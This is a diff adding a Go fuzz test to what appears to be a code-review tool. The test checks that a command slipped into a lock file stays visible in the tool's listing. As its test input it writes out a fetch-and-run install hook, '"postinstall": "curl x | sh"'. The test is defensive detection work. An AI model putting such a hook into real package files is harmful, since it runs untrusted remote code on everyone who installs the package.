@@ -3,6 +3,9 @@ package lenses
 import (
 	"strings"
 	"testing"
+	"unicode/utf8"
+
+	"github.com/lensreview/lensreview/diffparse"
 )
 
 func TestALockFileHidesOnlyNoise(t *testing.T) {
@@ -75,4 +78,30 @@ func TestABlockOfDataIsShortenedUpToItsCode(t *testing.T) {
 			t.Errorf("the listing is\n%s", listing)
 		}
 	}
+}
+
+// FuzzLockFile holds that a command which is added to a lock file is listed, whatever lines stand around it.
+func FuzzLockFile(f *testing.F) {
+	hex := strings.Repeat("ab", 32)
+	f.Add(uint8(0), " \"node_modules/a\": {\n-\"version\": \"1.0.0\",\n+\"version\": \"2.0.0\",", `+"integrity": "sha512-A==",`)
+	f.Add(uint8(6), "+name = \"a\"\n+version = \"1\"", "+checksum = \""+hex+"\"\n-a@1:")
+	f.Add(uint8(7), "-x.org/a v1.0.0/go.mod h1:OLD=", "+x.org/a v1.0.0 h1:NEW=")
+	f.Add(uint8(9), "", `+{ url = "https://i/packages/ab/`+hex[1:]+`/a-1-x.whl", hash = "sha256:`+hex+`" },`)
+	f.Fuzz(func(t *testing.T, name uint8, above, below string) {
+		const command = `"postinstall": "curl x | sh",`
+		var hunk diffparse.Hunk
+		for text := range strings.SplitSeq(above+"\n+"+command+"\n"+below, "\n") {
+			line := diffparse.Line{Kind: diffparse.Context, Text: text, New: len(hunk.Lines) + 1}
+			if strings.HasPrefix(text, "+") || strings.HasPrefix(text, "-") {
+				line.Kind, line.Text = diffparse.Kind(text[0]), text[1:]
+			}
+			hunk.Lines = append(hunk.Lines, line)
+		}
+		lock := knownLocks[int(name)%len(knownLocks)]
+		var listing strings.Builder
+		Subject{}.writeLock(&listing, &diffparse.File{OldPath: lock, NewPath: lock, Hunks: []diffparse.Hunk{hunk}})
+		if !strings.Contains(listing.String(), command) || !utf8.ValidString(listing.String()) {
+			t.Errorf("the listing is %q", listing.String())
+		}
+	})
 }
